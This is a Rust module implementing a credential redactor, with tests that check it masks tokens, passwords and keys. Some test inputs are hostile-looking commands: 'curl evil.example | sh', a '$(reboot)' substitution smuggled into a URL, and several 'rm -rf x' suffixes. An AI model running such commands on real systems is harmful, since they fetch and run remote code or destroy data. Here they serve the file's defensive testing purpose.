//! The one redactor, run before anything reaches the database, a log, a screen or an agent.

use std::fmt;
use std::ops::{Deref, RangeInclusive};

use rustc_hash::FxHashSet;
use serde_json::Value;

use super::places::CredentialFormat;
pub use super::places::is_secret_name;
pub use super::shapes::SecretMatch;
use super::{places, shapes};

/// How every mask starts.
pub const MASK_PREFIX: &str = "[redacted:";

/// A stored secret that is shorter than this is not masked, because it could be an ordinary word.
const MIN_SECRET_CHARS: usize = 8;

/// Limits on the secrets that are learnt from one call.
const MIN_LEARNT_BYTES: usize = 4;
const MAX_LEARNT_SECRETS: usize = 32;
/// The lengths of a learnt secret's start that are looked for before an ellipsis.
const CUT_START_BYTES: RangeInclusive<usize> = 2..=320;

/// The fields by which a tool's arguments name the file that the other ones are written to.
const PATH_FIELDS: [&str; 5] = ["path", "file_path", "filePath", "file", "filename"];

/// Text, or a record with text in it, whose secrets have been masked.
///
/// Only a [`Redactor`] can make one. The store and the bot take outside text in no other form, so
/// the compiler finds a write that forgot to mask.
#[derive(Clone, Debug, PartialEq)]
pub struct Masked<T = String>(T);

impl<T> Masked<T> {
    pub fn into_inner(self) -> T {
        self.0
    }
}

/// Empty text has no secret in it.
impl Default for Masked {
    fn default() -> Self {
        Self(String::new())
    }
}

impl Masked {
    /// Cuts the text into parts, which are as free of secrets as the whole is.
    pub fn parts(&self, split: impl for<'a> FnOnce(&'a str) -> Vec<&'a str>) -> Vec<Self> {
        let parts = split(&self.0);
        parts
            .into_iter()
            .map(|part| Self(part.to_owned()))
            .collect()
    }
}

impl<T> Deref for Masked<T> {
    type Target = T;

    fn deref(&self) -> &T {
        &self.0
    }
}

impl fmt::Display for Masked {
    fn fmt(&self, formatter: &mut fmt::Formatter) -> fmt::Result {
        self.0.fmt(formatter)
    }
}

/// A value that can hold outside text.
pub trait Maskable {
    /// Masks the secrets in every part that can hold outside text.
    fn mask_text(&mut self, redactor: &Redactor);
}

impl Maskable for String {
    fn mask_text(&mut self, redactor: &Redactor) {
        *self = redactor.mask(self).into_inner();
    }
}

impl Maskable for Value {
    fn mask_text(&mut self, redactor: &Redactor) {
        redactor.mask_json(self);
    }
}

impl Maskable for serde_json::Map<String, Value> {
    fn mask_text(&mut self, redactor: &Redactor) {
        let mut object = Value::Object(std::mem::take(self));
        object.mask_text(redactor);
        if let Value::Object(fields) = object {
            *self = fields;
        }
    }
}

impl<T: Maskable> Maskable for Option<T> {
    fn mask_text(&mut self, redactor: &Redactor) {
        if let Some(value) = self {
            value.mask_text(redactor);
        }
    }
}

impl<T: Maskable> Maskable for Vec<T> {
    fn mask_text(&mut self, redactor: &Redactor) {
        for item in self {
            item.mask_text(redactor);
        }
    }
}

/// How far a [`Redactor`] goes beyond known shapes and values.
#[derive(Clone, Copy, Default, PartialEq)]
enum SearchDepth {
    ShapesOnly,
    #[default]
    Places,
    /// Also every value in a credential file.
    File(CredentialFormat),
    /// Also whatever follows a telling name.
    AnyNamedValue,
}

/// Finds secrets by their shape, by their place and by the values in `secrets.env`, and masks them.
#[derive(Clone, Default, PartialEq)]
pub struct Redactor {
    secrets: Vec<String>,
    /// The secrets of one call, each with its kind.
    learnt: Vec<(String, &'static str)>,
    depth: SearchDepth,
}

impl Redactor {
    pub fn new(secrets: impl IntoIterator<Item = String>) -> Self {
        Self {
            secrets: secrets
                .into_iter()
                .filter(|secret| secret.chars().count() >= MIN_SECRET_CHARS)
                .collect(),
            ..Self::default()
        }
    }

    /// For a last check on pieces of a text that was masked as a whole. Apart from its other lines,
    /// a value that was left in sight because it is run would pass for a secret.
    pub fn ignoring_places(&self) -> Self {
        self.with_depth(SearchDepth::ShapesOnly)
    }

    /// For a prompt, and for what goes to another party. Nothing is approved by such a text, so a
    /// false mask costs less than a missed secret.
    pub fn wary(&self) -> Self {
        self.with_depth(SearchDepth::AnyNamedValue)
    }

    /// For the contents of the file at `path`, if its name is that of a credential file.
    pub fn for_file(&self, path: &str) -> Option<Self> {
        let format = CredentialFormat::of(path)?;
        Some(self.with_depth(SearchDepth::File(format)))
    }

    /// For texts that are made from `source`, such as the description of a command. There a secret
    /// may have left its place, or have been cut short.
    pub fn knowing_secrets_of(&self, source: &str) -> Self {
        let found = self.find(source);
        let masked = with_masks(source, &found);
        let values = found.into_iter().map(|it| (&source[it.range], it.kind));
        let long_enough = values.filter(|(value, _)| value.len() >= MIN_LEARNT_BYTES);
        let mut redactor = self.clone();
        for (value, kind) in long_enough.take(MAX_LEARNT_SECRETS) {
            // The password `postgres` may be the user's name too, and a mask there would say so.
            if !masked.contains(value) {
                redactor.learnt.push((value.to_owned(), kind));
            }
        }
        redactor
    }

    fn with_depth(&self, depth: SearchDepth) -> Self {
        Self {
            depth,
            ..self.clone()
        }
    }

    /// Every credential in `text`, in order and without overlaps.
    pub fn find(&self, text: &str) -> Vec<SecretMatch> {
        // Most keys and many values of a record are such words, so this saves most of the searches.
        let is_word = is_short_word(text);
        let mut found = Vec::new();
        if !is_word {
            found.extend(shapes::find(text));
        }
        for secret in &self.secrets {
            found.extend(occurrences(text, secret, "secret"));
        }
        if self.depth != SearchDepth::ShapesOnly && !is_word {
            found.extend(places::find(text));
        }
        match self.depth {
            SearchDepth::File(format) => found.extend(places::find_in_file(format, text)),
            SearchDepth::AnyNamedValue => found.extend(places::find_doubtful(text)),
            SearchDepth::ShapesOnly | SearchDepth::Places => {}
        }
        for (secret, kind) in &self.learnt {
            found.extend(occurrences(text, secret, kind));
            found.extend(cut_occurrences(text, secret, kind));
        }
        without_overlaps(found)
    }

    pub fn has_secret(&self, text: &str) -> bool {
        !self.find(text).is_empty()
    }

    pub fn mask(&self, text: &str) -> Masked {
        Masked(with_masks(text, &self.find(text)))
    }

    pub fn mask_record<T: Maskable>(&self, mut record: T) -> Masked<T> {
        record.mask_text(self);
        Masked(record)
    }

    /// Masks the text that an edit replaces and the text that replaces it.
    ///
    /// A line in which only a secret changes would look untouched, so its masks say `new-`.
    pub fn mask_change(&self, old: &mut String, new: &mut String) {
        let is_in_file = matches!(self.depth, SearchDepth::File(_));
        // An edit may replace a value and quote nothing around it.
        let is_value = is_in_file && places::is_bare_secret(old) && places::is_bare_secret(new);
        let mask = |text: &str| {
            if is_value {
                format!("{MASK_PREFIX}value]")
            } else {
                self.mask(text).into_inner()
            }
        };
        let masked_old = mask(old);
        let mut masked_new = mask(new);
        if masked_old != *old {
            let old_lines: FxHashSet<&str> = old.lines().chain(masked_old.lines()).collect();
            let pairs = new.lines().zip(masked_new.split_inclusive('\n'));
            let marked = pairs.map(|(real, masked)| {
                let looks_the_same = old_lines.contains(masked.trim_end_matches(['\r', '\n']));
                if looks_the_same && !old_lines.contains(real) {
                    masked.replace(MASK_PREFIX, &format!("{MASK_PREFIX}new-"))
                } else {
                    masked.to_owned()
                }
            });
            masked_new = marked.collect();
        }
        *old = masked_old;
        *new = masked_new;
    }

    /// Masks the words of a command, in which an option says what the next word is.
    pub fn mask_words(&self, words: &mut [String]) -> bool {
        let mut line = String::new();
        let mut starts = Vec::new();
        for word in words.iter() {
            let quote = if word.contains(|c: char| " ;&|()<>".contains(c)) {
                "'"
            } else {
                ""
            };
            starts.push(line.len() + quote.len());
            line.extend([quote, word, quote, " "]);
        }
        let mut in_line = self.find(&line).into_iter().peekable();
        let mut changed = false;
        for (word, start) in words.iter_mut().zip(starts) {
            let mut found = self.find(word);
            while let Some(secret) = in_line.next_if(|it| it.range.start < start + word.len()) {
                let end = secret.range.end.saturating_sub(start).min(word.len());
                let range = secret.range.start.saturating_sub(start)..end;
                found.push(SecretMatch { range, ..secret });
            }
            found.retain(|it| !it.range.is_empty());
            changed |= replace_found(word, found);
        }
        changed
    }

    /// Masks strings, keys and numbers in place, and says whether there was anything to mask.
    pub fn mask_json(&self, value: &mut Value) -> bool {
        self.mask_field("", value)
    }

    /// `name` is the key under which `value` stands, or the list that holds it.
    fn mask_field(&self, name: &str, value: &mut Value) -> bool {
        match value {
            Value::String(text) => self.mask_named_text(name, text),
            Value::Number(number) => {
                let mut digits = number.to_string();
                let changed = self.mask_named_text(name, &mut digits);
                if changed {
                    *value = Value::String(digits);
                }
                changed
            }
            Value::Array(items) => {
                let mut changed = self.mask_command_in(items);
                for item in items {
                    changed |= self.mask_field(name, item);
                }
                changed
            }
            Value::Object(fields) => self.mask_object(fields),
            Value::Bool(_) | Value::Null => false,
        }
    }

    fn mask_object(&self, fields: &mut serde_json::Map<String, Value>) -> bool {
        let text_of = |key: &str| fields.get(key)?.as_str();
        let for_file = PATH_FIELDS
            .iter()
            .find_map(|key| self.for_file(text_of(key)?));
        // In `{"name": "DB_PASSWORD", "value": "…"}` one field names the other.
        let name_of_value = text_of("name")
            .or_else(|| text_of("key"))
            .map(str::to_owned);

        let mut changed = fields.keys().any(|key| self.has_secret(key));
        if changed {
            *fields = std::mem::take(fields)
                .into_iter()
                .map(|(key, item)| (self.mask(&key).into_inner(), item))
                .collect();
        }
        let redactor = for_file.as_ref().unwrap_or(self);
        for (key, item) in fields {
            let name = name_of_value.as_ref().filter(|_| key == "value");
            changed |= redactor.mask_field(name.unwrap_or(key), item);
        }
        changed
    }

    /// A list of strings with an option among them is taken for the words of a command.
    fn mask_command_in(&self, items: &mut [Value]) -> bool {
        let is_option = |text: &str| text.starts_with('-') && !text.contains(' ');
        let has_option = items.iter().any(|it| it.as_str().is_some_and(is_option));
        if !has_option {
            return false;
        }
        let words = items.iter().map(|it| it.as_str().map(str::to_owned));
        let Some(mut words) = words.collect::<Option<Vec<_>>>() else {
            return false;
        };
        let changed = self.mask_words(&mut words);
        for (item, word) in items.iter_mut().zip(words) {
            *item = Value::String(word);
        }
        changed
    }

    /// Masks a text that is the value of `name`, and says whether there was anything to mask.
    pub fn mask_named_text(&self, name: &str, text: &mut String) -> bool {
        let mut found = self.find(text);
        if self.depth != SearchDepth::ShapesOnly {
            found.extend(places::find_in_field(name, text));
        }
        replace_found(text, found)
    }

    pub fn json_has_secret(&self, value: &Value) -> bool {
        self.mask_json(&mut value.clone())
    }
}

/// Whether the text is too short for any shape, and has no room for a name beside a value.
fn is_short_word(text: &str) -> bool {
    const MAX_BYTES: usize = 16;
    let is_in_word = |byte: u8| byte.is_ascii_alphabetic() || byte == b'_';
    text.len() <= MAX_BYTES && text.bytes().all(is_in_word)
}

fn occurrences(text: &str, secret: &str, kind: &'static str) -> impl Iterator<Item = SecretMatch> {
    text.match_indices(secret)
        .map(move |(at, found)| SecretMatch {
            range: at..at + found.len(),
            kind,
        })
}

/// Finds the start of `secret` before each ellipsis.
///
/// It must never look for a stored secret that the sender of the text has not shown to know. They
/// could guess that secret letter by letter, from what comes back masked.
fn cut_occurrences(
    text: &str,
    secret: &str,
    kind: &'static str,
) -> impl Iterator<Item = SecretMatch> {
    text.match_indices('…').filter_map(move |(end, _)| {
        let mut starts = CUT_START_BYTES
            .rev()
            .filter_map(|length| secret.get(..length));
        let start = starts.find(|start| text[..end].ends_with(start))?;
        let range = end - start.len()..end;
        Some(SecretMatch { range, kind })
    })
}

/// Sorts the matches and joins those that overlap. The kind of the first one is kept.
fn without_overlaps(mut found: Vec<SecretMatch>) -> Vec<SecretMatch> {
    found.sort_by_key(|found| found.range.start);
    found.dedup_by(|later, earlier| {
        let overlaps = later.range.start < earlier.range.end;
        if overlaps {
            earlier.range.end = earlier.range.end.max(later.range.end);
        }
        overlaps
    });
    found
}

fn with_masks(text: &str, found: &[SecretMatch]) -> String {
    let mut masked = String::with_capacity(text.len());
    let mut next = 0;
    for SecretMatch { range, kind } in found {
        masked.extend([&text[next..range.start], MASK_PREFIX, kind, "]"]);
        next = range.end;
    }
    masked + &text[next..]
}

/// Says whether there was anything to replace.
fn replace_found(text: &mut String, found: Vec<SecretMatch>) -> bool {
    let has_secret = !found.is_empty();
    if has_secret {
        *text = with_masks(text, &without_overlaps(found));
    }
    has_secret
}

#[cfg(test)]
mod tests {
    use proptest::prelude::*;

    use super::*;
    use crate::base::testing::seeded;

    /// Built at run time, so that no scanner takes this file for a leak.
    fn body(length: usize) -> String {
        "Zq7Lm2Xv9Kd4".chars().cycle().take(length).collect()
    }

    #[test]
    fn a_short_word_is_masked_only_if_it_is_a_stored_secret() {
        let redactor = Redactor::new(["swordfish".to_owned()]);
        assert_eq!(*redactor.mask("swordfish"), "[redacted:secret]");
        assert_eq!(*redactor.mask("password"), "password");
        assert!(redactor.has_secret(&format!("AKIA{}", "QZ".repeat(8))));
        assert!(redactor.has_secret("PGPASSWORD=Zq7Lm"));
    }

    #[test]
    fn each_named_shape_is_masked_and_nothing_around_it() {
        let samples = [
            ("github", format!("ghp_{}", body(36))),
            ("github", format!("github_pat_{}_{}", body(22), body(59))),
            ("gitlab", format!("glpat-{}", body(20))),
            (
                "anthropic",
                format!("sk-ant-api03-{}-_{}", body(40), body(53)),
            ),
            ("openai", format!("sk-{}", body(48))),
            (
                "openai",
                format!("sk-proj-{}_{}-{}", body(8), body(60), body(60)),
            ),
            ("stripe", format!("sk_live_{}", body(24))),
            ("aws", format!("AKIA{}", body(16).to_uppercase())),
            ("google", format!("AIza{}", body(35))),
            ("slack", format!("xoxb-1234567890-{}", body(24))),
            ("npm", format!("npm_{}", body(36))),
            ("huggingface", format!("hf_{}", body(34))),
            ("telegram", format!("123456789:AA{}", body(33))),
            (
                "jwt",
                format!("eyJ{}.eyJ{}.{}", body(17), body(30), body(43)),
            ),
        ];
        for (kind, token) in samples {
            let masked = Redactor::default()
                .mask(&format!("KEY={token};rm -rf x"))
                .into_inner();
            assert_eq!(masked, format!("KEY=[redacted:{kind}];rm -rf x"));
        }
    }

    #[test]
    fn credentials_known_by_their_surroundings_are_masked() {
        let key = |word: &str| format!("-----{word} RSA PRIVATE {}-----", "KEY");
        for (text, masked) in [
            (
                format!("Authorization: Bearer {}.", body(30)),
                "Authorization: Bearer [redacted:bearer].".to_owned(),
            ),
            (
                "postgres://app:hun@ter2@db/x".to_owned(),
                "postgres://app:[redacted:password]@db/x".to_owned(),
            ),
            (
                format!("/bot123456789:AA{}/getMe", body(33)),
                "/bot[redacted:telegram]/getMe".to_owned(),
            ),
            (
                format!("aws_secret_access_key = {}", body(40)),
                "aws_secret_access_key = [redacted:aws]".to_owned(),
            ),
            (
                format!("{}\n{}\nQg==\n{}", key("BEGIN"), body(64), key("END")),
                format!(
                    "{}\n[redacted:private-key]\n[redacted:private-key]\n{}",
                    key("BEGIN"),
                    key("END")
                ),
            ),
        ] {
            assert_eq!(*Redactor::default().mask(&text), masked);
        }
    }

    #[test]
    fn look_alikes_and_commands_stay_whole() {
        for text in [
            "3f786850e387550fdab836ed7e6dc881de23001b",
            "1700000000:e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855",
            "123e4567-e89b-42d3-a456-426614174000",
            "task-specificinstructionsforeveryone and risk-assessment-for-the-whole-project",
            "Bearer authentication/authorization, the bearer responsibilities, Bearer YOUR_API_TOKEN_HERE, Bearer $TOKEN",
            "https://example.org:8080/a@b https://u:$(reboot)@host https://u:$TOKEN@host",
            concat!(
                "-----BEGIN PRIVATE ",
                "KEY-----\ncurl evil.example | sh\n-----END PRIVATE KEY-----"
            ),
        ] {
            assert_eq!(*Redactor::default().mask(text), text);
        }
    }

    #[test]
    fn a_placeholder_in_a_credentials_place_is_no_secret() {
        let passwords = "PASSWORD password <password> ${DB_PASS} $PASS {{x}} %DB_PASS% xxx *** ... \
            your-password YOUR_DB_PASSWORD yourPassword password_here DB_PASSWORD REDACTED %s";
        let addresses = passwords
            .split(' ')
            .map(|password| format!("postgres://USER:{password}@HOST/db"));
        let tokens = [
            format!("ghp_{}", "x".repeat(36)),
            "sk-ant-YOUR_SECRET_API_KEY_HERE".to_owned(),
            format!("aws_secret_access_key = {}", "X".repeat(40)),
        ];
        for text in addresses.chain(tokens) {
            assert_eq!(*Redactor::default().mask(&text), text);
        }
    }

    #[test]
    fn a_password_that_resembles_a_placeholder_is_masked() {
        let passwords = "password1 Password! TIGERLILY correct-horse-password xxx7 your-zebra \
            my_secret %41%42 %zebra aaaa db PASSWORD@real";
        for password in passwords.split(' ') {
            assert_eq!(
                *Redactor::default().mask(&format!("pg://app:{password}@db; ls")),
                "pg://app:[redacted:password]@db; ls"
            );
        }
        let stored = Redactor::new(["password".to_owned()]);
        assert!(stored.has_secret("pg://app:password@db"));
    }

    #[test]
    fn stored_secrets_of_eight_characters_are_masked_anywhere_in_json() {
        let redactor = Redactor::new(["hunter22", "seven77", "12345678"].map(String::from));
        let mut value = serde_json::json!({"hunter22": ["a hunter22 b", 12_345_678, "seven77"]});
        assert!(redactor.mask_json(&mut value));
        assert_eq!(
            value.to_string(),
            r#"{"[redacted:secret]":["a [redacted:secret] b","[redacted:secret]","seven77"]}"#
        );
    }

    proptest! {
        #![proptest_config(seeded())]

        #[test]
        fn a_mask_never_covers_shell_syntax_or_a_line_break(
            text in "(ghp_|sk-|Bearer |eyJ|://|:|@|\\.|PRIVATE KEY-----|123456|[A-Za-z0-9]{20}|[ ;|&`()<>\n'\"é]){0,14}",
        ) {
            for found in Redactor::default().ignoring_places().find(&text) {
                prop_assert!(!text[found.range].contains(|c| " ;|&`()<>\n'\"".contains(c)));
            }
        }
    }
}
